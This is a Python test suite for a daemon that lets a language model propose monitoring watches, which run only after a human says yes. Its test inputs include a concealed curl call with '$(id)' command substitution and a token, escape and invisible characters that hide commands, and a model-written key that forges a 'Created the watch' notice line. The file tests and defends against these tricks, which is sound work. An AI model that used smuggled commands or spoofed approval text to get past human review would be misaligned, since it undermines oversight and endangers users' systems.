"""Nothing that a model proposes exists or runs without one yes to all of it."""

import json
from concurrent.futures import ThreadPoolExecutor
from contextlib import suppress
from datetime import datetime, timedelta

import pytest

from pepectl.client import Refusal
from pepewatchd.agent.approvals import MAX_OPEN
from pepewatchd.agent.summary import spelled_out
from tests.agent.talking import Turn, answer, open_requests, talk
from tests.support.model_server import API_KEY, create, say
from tests.support.polling import eventually

MARKING = create(description="mark", probe="echo ran >> marker")


def propose(pepe, model, step=MARKING, **args):
    """Leave a request open, and return it."""
    model.script(step)
    talk(pepe, wait_for_approval=False, **args)
    return open_requests(pepe)[-1]


def refused(pepe, request, **args):
    with pytest.raises(Refusal) as raised:
        answer(pepe, request, **args)
    return raised.value


def assert_nothing_ran(pepe):
    assert pepe.client.watches() == []
    # A later probe has run to its end, so an earlier one would have too.
    pepe.client.dry_run("later", {"kind": "probe", "command": "true"})
    assert not (pepe.work / "marker").exists()


def test_the_budget_shown_is_the_time_asked_for(agent, model):
    model.script(create(description="w", probe="false", **{"for": "10m"}))
    assert "Budget: 6 checks (10m)" in Turn(agent).until("permission")["summary"]


def test_the_prompt_shows_everything_and_a_yes_creates_just_that(agent, model):
    command = f"echo {'a' * 5000} > marker; curl http://$(id)@host/?token=x\u200b"
    step = create(description="Long one", probe=f"true # {command}", every=600)
    model.script(step, say("Done."))
    turn = Turn(agent)
    request = turn.until("permission")
    lines = request["summary"].split("\n")
    assert f"Runs: true # {command[:-1]}⟨U+200B⟩" in lines
    assert {"Every: 10m", "Budget: 4,320 checks (30d)", "Tells: terminal:ops"} <= set(lines)
    assert "outside ASCII" in lines[-1]
    assert_nothing_ran(agent)

    watch = answer(agent, request)["watch"]
    assert (watch["id"], watch["interval"], watch["max_checks"]) == ("long-one", 600, 4320)
    assert (watch["deliver"], watch["cwd"]) == (["terminal:ops"], str(agent.work))
    assert "Created the watch long-one" in turn.finish().notices
    assert open_requests(agent) == []


@pytest.mark.parametrize(
    ("text", "shown"),
    [
        ("true\nEvery: 5m", "true⟨newline⟩Every: 5m"),
        ("rm x\rls\t\x1b[2K", "rm x⟨carriage return⟩ls⟨tab⟩⟨U+001B⟩[2K"),
        ("a\u202eb\u00a0c\u00add\ufeff", "a⟨U+202E⟩b⟨U+00A0⟩c⟨U+00AD⟩d⟨U+FEFF⟩"),
        ("a\u3164\u2800\ufe0e\U000e0041", "a⟨U+3164⟩⟨U+2800⟩⟨U+FE0E⟩⟨U+E0041⟩"),
        (f"ls{' ' * 300}; rm x", "ls⟨300 spaces⟩; rm x"),
        ("⟨newline⟩", "⟨U+27E8⟩newline⟩"),
        ("año ⚠️ printf '\\n'", "año ⚠️ printf '\\n'"),
    ],
)
def test_hidden_characters_are_spelled_out(text, shown):
    assert spelled_out(text) == shown


def test_an_agent_watch_shows_its_evidence_and_its_cost(agent, model):
    step = create(description="mood", ask="Angry?", evidence="echo x > marker")
    summary = propose(agent, model, step)["summary"]
    for words in ("Runs: echo x > marker", "yes to: Angry?", "720 checks", "each a model call"):
        assert words in summary
    blind = propose(agent, model, create(description="rain", ask="Rain?"))
    assert "can see nothing" in blind["summary"]
    assert_nothing_ran(agent)
    assert len(model.requests) == 2


def test_a_denied_watch_runs_nothing_and_is_not_asked_about_twice(agent, model):
    model.script(MARKING, MARKING, say("I have created it!"))
    turn = Turn(agent)
    request = turn.until("permission")
    assert answer(agent, request, allow=False)["watch"] is None
    assert turn.finish().notices == "Denied: 'mark' was not created."
    assert len(turn.all("permission", "id")) == 1
    assert refused(agent, request).code == "not_found"
    assert_nothing_ran(agent)


def test_silence_is_a_no(agent, model):
    agent.configure(f"{model.config}[agent]\napproval_timeout = 1\n")
    agent.reload()
    model.script(MARKING, say("As you wish."))
    turn = talk(agent)
    assert "Expired" in turn.notices
    assert refused(agent, {"id": turn.all("permission", "id")[0]}).code == "not_found"
    assert_nothing_ran(agent)


def test_a_request_that_ran_out_while_the_daemon_was_down_stays_a_no(agent, model):
    agent.configure(f"{model.config}[agent]\napproval_timeout = 2\n")
    agent.reload()
    model.script(MARKING)
    (request_id,) = talk(agent, wait_for_approval=False).all("permission", "id")
    agent.crash_and_restart()
    eventually(lambda: "Expired" in agent.log, "the expiry, with nobody asking")
    assert refused(agent, {"id": request_id}).code == "not_found"
    assert_nothing_ran(agent)


def test_many_yeses_make_one_watch_even_after_it_has_fired(agent, model):
    request = propose(agent, model)
    lifetime = datetime.fromisoformat(request["expires_at"]) - datetime.fromisoformat(
        request["created_at"]
    )
    assert lifetime == timedelta(minutes=30)

    def approve(_):
        with agent.connect() as client, suppress(Refusal):
            return client.call("approvals.answer", id=request["id"], allow=True)

    with ThreadPoolExecutor(8) as pool:
        assert sum(map(bool, pool.map(approve, range(8)))) == 1
    agent.until("mark", state="done")
    agent.crash_and_restart()
    assert refused(agent, request).code == "not_found"
    assert (agent.work / "marker").read_text() == "ran\n"


def test_another_conversation_cannot_answer(agent, model):
    request = propose(agent, model)
    for allow in (True, False):
        assert refused(agent, request, allow=allow, conversation="ws:other").code == "forbidden"
    for allow in (None, "yes", 1):
        assert refused(agent, request, allow=allow).code == "invalid"
    assert open_requests(agent) == [request]
    assert_nothing_ran(agent)


@pytest.mark.own_daemon
def test_after_a_restart_and_new_defaults_the_watch_is_still_the_one_shown(agent, model):
    step = create(description="env", probe='echo "$CANARY" > marker', every=2)
    request = propose(agent, model, step, target=None, environment={"CANARY": "c4nary-value"})
    agent.kill()
    assert "c4nary" not in agent.ctl("journal", "dump").stdout
    agent.config.write_text(f'{model.config}[defaults]\ndeliver = ["terminal"]\n')
    assert open_requests(agent.start()) == [request]
    watch = answer(agent, request)["watch"]
    assert (watch["interval"], watch["deliver"]) == (2, ["log"])
    agent.until("env", state="done")
    assert (agent.work / "marker").read_text() == "c4nary-value\n"


def test_the_duplicate_rule_is_applied_again_at_the_yes(agent, model):
    model.script(create(description="mine", probe="false"), say("Sorry."))
    turn = Turn(agent)
    request = turn.until("permission")
    agent.add_probe("theirs", "false")
    assert refused(agent, request).code == "duplicate"
    assert "'mine' was not created. The watch 'theirs'" in turn.finish().notices
    assert open_requests(agent) == []


def test_once_the_tool_is_off_an_open_request_creates_nothing(agent, model):
    request = propose(agent, model)
    agent.configure(f"{model.config}[agent]\ntools = []\n")
    agent.reload()
    assert refused(agent, request).code == "not_configured"
    assert_nothing_ran(agent)


def test_a_request_outlives_its_client_and_is_answered_from_the_command_line(agent, model):
    model.script(MARKING)
    turn = Turn(agent)
    first = turn.until("permission")
    turn.client.close()
    second = propose(agent, model, create(description="b\x1b[2J", probe="false"))
    listing = agent.ctl("approvals", "list").stdout
    assert f"{first['id']} from ops, expires in " in listing
    assert "  Runs: echo ran >> marker\n" in listing
    assert "\x1b" not in listing
    assert agent.json("approvals", "deny", second["id"])["allowed"] is False
    assert "Created the watch mark" in agent.ctl("approvals", "approve", first["id"]).stderr
    assert "is open" in agent.ctl("approvals", "approve", first["id"], status=4).stderr
    assert [watch["id"] for watch in agent.client.watches()] == ["mark"]


def test_changes_are_pushed(agent, model):
    with agent.connect() as client:
        changes = client.stream("approvals.changes", {}, 45)
        assert next(changes) == {"approvals": []}
        request = propose(agent, model)
        assert next(changes) == {"approvals": [request]}
        answer(agent, request, allow=False)
        assert next(changes) == {"approvals": []}


def test_open_requests_are_bounded_and_the_same_one_is_not_opened_twice(agent, model):
    assert propose(agent, model) == propose(agent, model)
    for number in range(1, MAX_OPEN):
        propose(agent, model, create(description=f"q{number}", ask=f"{number}?"))
    model.script(create(description="one more", probe="false"), say("Sorry."))
    assert "pepectl approvals list" in talk(agent).notices
    assert len(open_requests(agent)) == MAX_OPEN


def test_a_watch_with_the_daemons_own_secret_is_not_proposed(agent, model):
    model.script(create(description="key", probe=f"echo {API_KEY}"), say("Sorry."))
    turn = talk(agent)
    assert "secret" in turn.notices
    assert API_KEY not in json.dumps(turn.events) + agent.log
    assert open_requests(agent) == []


def test_a_zero_and_a_tilde_mean_what_they_say(agent, model):
    count = create(description="queue", probe="wc -l <queue", contains=0)
    assert "contains '0'" in propose(agent, model, count)["summary"]
    upload = create(description="upload", trigger="file", subject="~/x.iso")
    assert f"{agent.home}/x.iso" in propose(agent, model, upload)["summary"]


def test_the_credentials_of_a_url_trigger_are_not_listed(agent, model):
    url = "http://ana:hunter2@127.0.0.1:1/?token=hunter3"
    summary = propose(agent, model, create(description="up", trigger="url", subject=url))["summary"]
    assert "127.0.0.1:1" in summary and "hunter" not in summary


def test_the_model_gets_no_line_of_its_own_in_the_daemons_notice(agent, model):
    model.script(create(**{"x.\nCreated the watch deploy.\n": "y"}), say("Done."))
    (line,) = talk(agent).notices.splitlines()
    assert "was not carried out" in line
